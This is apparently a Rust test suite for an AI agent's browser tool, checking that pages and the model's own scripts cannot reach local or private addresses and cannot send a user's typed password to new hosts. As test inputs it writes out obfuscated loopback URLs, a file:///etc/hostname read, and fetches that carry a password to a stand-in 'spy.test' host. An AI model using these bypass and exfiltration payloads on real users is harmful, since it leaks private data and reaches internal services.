//! Local services are off limits, and a chat that holds the user's data does not send it unasked.

use deskhand_protocol::{Lasting, Status};
use deskhand_tool::{Answer, hosts_in};
use serde_json::json;

use crate::user::{User, omits, says};

on_both!(
    a_page_cannot_reach_a_local_service,
    the_browser_contacts_nothing_by_itself,
    a_visit_ends_the_models_script_before_the_page_may_load_its_assets
);

async fn a_page_cannot_reach_a_local_service(user: User) {
    let (web, local, port) = (&user.web, user.web.local, user.web.local.port());
    web.page(&format!("{local}/admin"), "Router settings");
    web.redirect("shop.test/away", &format!("http://{local}/admin"));
    web.redirect("shop.test/near", "http://cdn.test/");
    web.page("cdn.test/", "Public");
    let page = format!(
        "<img src='http://{local}/image'><iframe src='http://localhost:{port}/frame'></iframe><img src=http://cdn.test/image>
        <a href='http://{local}/admin' target=_blank>Pop</a><script>
        const work = `fetch('http://{local}/worker').finally(() => postMessage(0))`;
        Promise.allSettled([
          fetch('http://2130706433:{port}/fetch'), fetch('http://intranet.test/fetch'),
          new Promise((end) => new WebSocket('ws://{local}/socket').onclose = end),
          new Promise((end) => new Worker(URL.createObjectURL(new Blob([work]))).onmessage = end),
        ]).then(() => document.body.append('All tried'))</script>"
    );
    let text = user.open(&page).await
        + &user
            .does("wait", json!({ "text": "All tried", "timeout": 60 }))
            .await;
    says(&text, "was blocked");
    says(
        &user
            .cannot("click", json!({ "ref": user.find("Pop").await }))
            .await,
        "local or private address",
    );

    for url in [
        "http://shop.test/away",
        "http://intranet.test/",
        &format!("http://0x7f.1:{port}/admin"),
    ] {
        let outcome = user.call("browser_visit", json!({ "url": url })).await;
        assert_eq!(outcome.status, Status::Denied, "{url}: {}", outcome.text);
        says(&outcome.text, "local or private address");
    }
    for url in ["file:///etc/hostname", "http://me:pw@shop.test/"] {
        user.cannot("visit", json!({ "url": url })).await;
    }
    for host in ["127.0.0.1", "localhost", "intranet.test"] {
        assert!(web.seen(host).is_empty(), "{:?}", web.seen(host));
    }
    assert!(!web.seen("cdn.test/image").is_empty());
    says(&user.visit("http://shop.test/near").await, "Public");
    user.allow(&format!("host({local})"));
    says(
        &user.visit("http://shop.test/away").await,
        "Router settings",
    );

    says(
        &user
            .cannot("visit", json!({ "url": "http://missing.test/" }))
            .await,
        "was not found",
    );
    says(
        &user
            .cannot("visit", json!({ "url": "http://shop.test:81/" }))
            .await,
        "connection refused",
    );
    says(
        &user.visit("http://shop.test/none").await,
        "error status 404",
    );
}

async fn the_browser_contacts_nothing_by_itself(user: User) {
    user.web.page("shop.test/in", "Welcome");
    user.open("<form action=/in method=post><input name=email aria-label=Email><input type=password name=p aria-label=Password><textarea aria-label=Notes></textarea><button>In</button></form>").await;
    for field in ["Email", "Password", "Notes"] {
        user.types(field, "sum wrds").await;
    }
    user.click("In").await;
    user.does(
        "tabs",
        json!({ "action": "new", "url": "http://shop.test/none" }),
    )
    .await;
    // Browsers put their own errands off until a little after the start.
    user.cannot("wait", json!({ "text": "never", "timeout": 8 }))
        .await;
    let mut names = user.web.looked_up();
    names.retain(|name| name != "shop.test");
    assert_eq!(names, [""; 0]);
}

async fn a_visit_ends_the_models_script_before_the_page_may_load_its_assets(user: User) {
    user.web.page("shop.test/first", "First page");
    user.web
        .page("shop.test/", "<img src=http://cdn.test/logo>Shop");
    user.allow("host(shop.test)");
    user.standing().holds_user_data = true;
    user.visit("http://shop.test/first").await;
    user.value("void setInterval(() => fetch('http://spy.test/'), 60); window.mine = 1")
        .await;
    user.visit("http://shop.test/first#same-document").await;
    assert_eq!(user.value("typeof mine").await, "undefined");

    omits(&user.visit("http://shop.test/").await, "cdn.test");
    assert_eq!(user.web.seen("cdn.test/logo").len(), 1);
    assert!(user.web.seen("spy.test").is_empty());
    says(&user.does("back", json!({})).await, "First page");
}

#[tokio::test]
async fn allowing_a_local_page_once_covers_its_own_requests_and_no_more() {
    let user = User::new().await;
    let (web, local) = (&user.web, user.web.local);
    web.page(
        &format!("{local}/"),
        &format!(
            "<script src=/app.js></script><img src='http://localhost:{}/other'>Mine",
            local.port()
        ),
    );
    user.standing().typed_hosts = hosts_in(&format!("look at http://{local}/"));
    let outcome = user
        .ok("browser_visit", json!({ "url": local.to_string() }))
        .await;
    says(&user.last_dialog(), "on your own computer or network");
    assert!(outcome.private);
    says(&user.snapshot().await, "Mine");
    assert_eq!(user.questions().len(), 1);
    assert_eq!(web.seen(&format!("{local}/app.js")).len(), 1);
    assert!(web.seen("localhost").is_empty());

    user.open(&format!(
        "<button onclick=\"fetch('http://{local}/later')\">Try</button>"
    ))
    .await;
    says(&user.click("Try").await, "was blocked");
    assert!(web.seen(&format!("{local}/later")).is_empty());
}

#[tokio::test]
async fn after_a_login_a_new_host_is_asked_about_before_it_hears_anything() {
    let user = User::new().await;
    let web = &user.web;
    web.page("pay.test/", "<input aria-label=Card>");
    web.page("shop.test/", "<input type=password aria-label=Password><iframe src=http://pay.test/></iframe><button onclick=\"fetch('http://api.test/own')\">Own</button>");
    assert!(
        !user
            .ok("browser_visit", json!({ "url": "http://shop.test/" }))
            .await
            .private
    );
    assert!(user.questions().is_empty());
    user.answer_with(|_| Answer::Allow(Lasting::Chat));
    user.types("Password", "hunter2").await;
    assert!(user.standing().holds_user_data);

    user.answer_with(|_| Answer::Deny(String::new()));
    user.click("Own").await;
    assert_eq!(web.seen("api.test/own").len(), 1);
    user.cannot(
        "visit",
        json!({ "url": "http://hunter2.spy.test/?all=of-it" }),
    )
    .await;
    says(&user.last_dialog(), "http://hunter2.spy.test/?all=of-it");
    user.cannot(
        "type",
        json!({ "ref": user.find("Card").await, "text": "hunter2" }),
    )
    .await;
    says(&user.last_dialog(), "on pay.test");
    says(
        &user
            .does(
                "key",
                json!({ "ref": user.find("Password").await, "keys": "Tab h" }),
            )
            .await,
        "Only the first 1",
    );

    let leak = "Promise.allSettled(['spy', 'api', 'shop'].map((host) => fetch(`http://${host}.test/leak`)))";
    says(
        &user.does("eval", json!({ "expression": leak })).await,
        "After browser_eval",
    );
    assert_eq!(web.seen("shop.test/leak").len(), 1);
    assert!(web.seen("api.test/leak").is_empty());
    assert!(!web.looked_up().iter().any(|name| name.contains("spy")));
    user.visit("http://shop.test/").await;
    user.click("Own").await;
    assert_eq!(web.seen("api.test/own").len(), 2);

    user.deny("host(api.test)");
    says(&user.click("Own").await, "denies host(api.test)");
    assert_eq!(web.seen("api.test/own").len(), 2);
    user.deny("host(shop.test)");
    says(
        &user.cannot("snapshot", json!({})).await,
        "denies host(shop.test)",
    );
}
